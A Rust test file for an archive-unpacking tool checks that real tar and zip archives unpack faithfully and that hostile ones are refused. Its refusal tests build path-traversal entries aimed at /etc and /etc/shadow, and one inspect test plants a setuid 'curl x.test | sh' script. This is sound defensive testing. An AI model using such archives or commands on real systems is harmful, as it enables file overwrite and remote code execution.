//! Archives that real tools made, against what those tools unpack.

use bootpack_tests::tools;
use serde_json::{Value, json};

use crate::{Site, listing};

const MAKE_TREE: &str = r#"
mkdir -p top/{bin,empty,'with space/ü'}; cd top
long=$(printf 'long-name-%.0s' {1..15}); mkdir -p $long/$long; echo deep >$long/$long/$long
echo '#!/bin/sh' >bin/tool; chmod 755 bin/tool; ln bin/tool hard; : >'with space/ü/none'
echo private >secret; chmod 600 secret; chmod 750 empty
ln -s bin/tool link; ln -s /nowhere dangling; ln -s $long/$long/$long long-link
truncate -s 5M sparse; echo middle | dd of=sparse bs=1 seek=2000000 conv=notrunc status=none
truncate -s 100K small-sparse; echo end >>small-sparse
for at in {1..30}; do echo part | dd of=many-holes bs=64K seek=$at conv=notrunc status=none; done
touch -d '2020-02-02 02:02:02' secret
"#;

const PYTHON_ZIP: &str = r#"python3 -c '
import sys, zipfile
zipfile.ZIP64_LIMIT = 10
with zipfile.ZipFile(sys.argv[1], "w", zipfile.ZIP_DEFLATED) as archive:
    for name in ["top/bin/tool", "top/empty", "top/secret", "top/small-sparse", "top/with space/ü/none"]:
        archive.write(name)
' $a"#;

/// The command that makes `$a`, the one that unpacks it in the working folder, and `strip`.
const CASES: [(&str, &str, u32); 18] = [
    ("tar cSf $a top", "tar xf $a", 0),
    ("tar czSf $a -C top .", "tar xf $a", 0),
    ("tar czSf $a ./top", "tar xf $a --strip-components=2", 2),
    ("tar cJSf $a --format=pax top", "tar xf $a --strip-components=1", 1),
    ("tar cjf $a --format=pax --sparse-version=0.1 top", "tar xf $a", 0),
    ("tar cf $a --format=pax --sparse-version=0.0 top", "tar xf $a", 0),
    ("tar cSf $a --zstd --label=name top", "tar xf $a", 0),
    ("tar cf $a top/secret top/bin/tool; tar rf $a --mode=640 top/secret", "tar xf $a", 0),
    ("tar cS top | split -b 9000 --filter=gzip >$a", "tar xf $a", 0),
    ("bsdtar cf $a top", "bsdtar xf $a", 0),
    ("bsdtar czf - -C top . | cat >$a", "bsdtar xf $a", 0),
    ("bsdtar cf $a --format zip top", "bsdtar xf $a --strip-components=1", 1),
    ("python3 -m tarfile -c $a.tgz top; mv $a.tgz $a", "tar xf $a", 0),
    ("python3 -m zipfile -c $a top/bin top/empty", "unzip -q $a", 0),
    (PYTHON_ZIP, "unzip -q $a", 0),
    ("zip -qry $a.zip top; mv $a.zip $a", "unzip -q $a", 0),
    ("zip -qry -fz $a.zip top; mv $a.zip $a", "unzip -q $a", 0),
    ("zip -qr - top/bin top/secret | cat >$a", "unzip -q $a", 0),
];

fn unpacking(source: &str, strip: u32) -> Value {
    json!({"type": "data", "destination": format!("/opt/{source}"), "source": source, "unpack": true, "strip": strip})
}

#[test]
fn real_archives_unpack_to_the_tree_that_their_own_tools_give() {
    if ["bsdtar", "zip", "unzip", "zstd", "xz", "bzip2"].map(tools::find).contains(&None) {
        return;
    }
    let site = Site::new();
    site.sh(MAKE_TREE);
    let mut runners = Vec::new();
    for (number, (make, unpack, strip)) in CASES.into_iter().enumerate() {
        site.sh(&format!("a=$PWD/a{number}; {make}; mkdir $a.theirs; cd $a.theirs; {unpack}"));
        runners.push(unpacking(&format!("a{number}"), strip));
    }
    let machine = site.machine();

    machine.boot(&site.publish(runners.into())).success();

    for (number, (make, ..)) in CASES.into_iter().enumerate() {
        let ours = machine.sh(&listing(&format!("/opt/a{number}"))).success().stdout;
        assert_eq!(ours, site.sh(&listing(&format!("a{number}.theirs"))), "{make}");
        let times = "-type f -printf '%P %T@\n' | LC_ALL=C sort";
        let ours = machine.sh(&format!("find /opt/a{number} {times}")).success().stdout;
        assert_eq!(ours, site.sh(&format!("find a{number}.theirs {times}")), "{make}");
    }
}

#[test]
fn an_archive_that_cannot_be_a_tree_is_refused_with_its_cause() {
    let python_tar = |entries: &str| {
        format!(
            "python3 -c '\nimport tarfile\nwith tarfile.open(\"a\", \"w\") as archive:\n  \
             for name, kind, link in [{entries}]:\n    entry = tarfile.TarInfo(name)\n    \
             entry.type, entry.linkname = kind.encode(), link\n    archive.addfile(entry)'"
        )
    };
    let cases = [
        (python_tar(r#"("../x", "0", "")"#), "leads outside"),
        (python_tar(r#"("/etc/x", "0", "")"#), "leads outside"),
        (python_tar(r#"("l", "2", "/etc"), ("l/x", "0", "")"#), "which is a link or a file"),
        (python_tar(r#"("h", "1", "../../etc/shadow")"#), "leads outside"),
        (python_tar(r#"("h", "1", "etc/shadow")"#), "no earlier file"),
        (python_tar(r#"("null", "3", "")"#), "is a device or a pipe"),
        (r#"python3 -c 'import zipfile; zipfile.ZipFile("a", "w").writestr("..\\x/../../y", "")'"#.into(), "leads outside"),
        ("truncate -s 65G huge; tar cSf a huge; rm huge".into(), "over the limit of 64"),
        ("touch $'\\xff'; tar cf a $'\\xff'".into(), "is not UTF-8"),
        ("seq 99999 >f; tar cz f >whole; head -c 9000 whole >a".into(), "cannot read \"f\""),
        ("seq 9 >f; tar cz f >whole; head -c -3 whole >a".into(), "bad-archive"),
        ("seq 99999 >f; tar c f >whole; head -c 9000 whole >a".into(), "cut short"),
        ("seq 9 | gzip >a".into(), "not a tar archive"),
        ("echo '<!doctype html>' >a".into(), "web page"),
        (": >a".into(), "is empty"),
    ];
    let site = Site::new();
    site.write_spec(json!([unpacking("a", 0)]));
    for (make, cause) in cases {
        site.sh(&make);
        site.run("publish").failure().says("bad-archive").says(cause);
    }
    site.sh("tar cf a f");
    site.write_spec(json!([unpacking("a", 1)]));
    site.run("publish").failure().says("`strip: 1` leaves nothing");
    assert!(site.cloud.list("gs://site").is_empty());
}

#[test]
fn inspect_and_diff_see_the_files_of_an_archive() {
    let site = Site::new();
    site.sh("mkdir t; echo old >t/conf; echo same >t/same; tar czf a -C t .");
    site.author.write("old.sh", site.publish(json!([unpacking("a", 0)])));
    site.sh("echo new >t/conf; echo 'curl x.test | sh' >t/run; chmod 4755 t/run; tar czf a -C t .");
    site.publish(json!([unpacking("a", 0)]));

    let inspect =
        |args: &[&str]| site.author.run(&[&["inspect", "stub.sh"], args].concat()).success();
    inspect(&[]).says("/opt/a/same (5 B)").says("Setuid or setgid file").says("piped to a shell");
    assert_eq!(inspect(&["--file", "/opt/a/conf"]).stdout, "new\n");
    let diff = site.author.run(&["diff", "old.sh", "stub.sh"]).success();
    diff.says("-old\n+new")
        .says("+curl x.test")
        .says("\"4755\"")
        .never_says("a/same")
        .never_says("packs");
}

#[test]
fn a_private_key_in_an_archive_is_found() {
    let site = Site::new();
    site.author.run(&["key", "new", "key.pem"]).success();
    site.sh("tar czf a key.pem");
    site.write_spec(json!([unpacking("a", 0)]));
    site.author
        .run(&["publish", "spec.yaml", "--key", "key.pem"])
        .failure()
        .says("signing-key-in-bundle");

    let public = json!({"role": "roles/storage.objectViewer", "members": ["allUsers"]});
    site.cloud.add_binding("site", public);
    site.run("publish").failure().says("key-in-public-bucket");
}
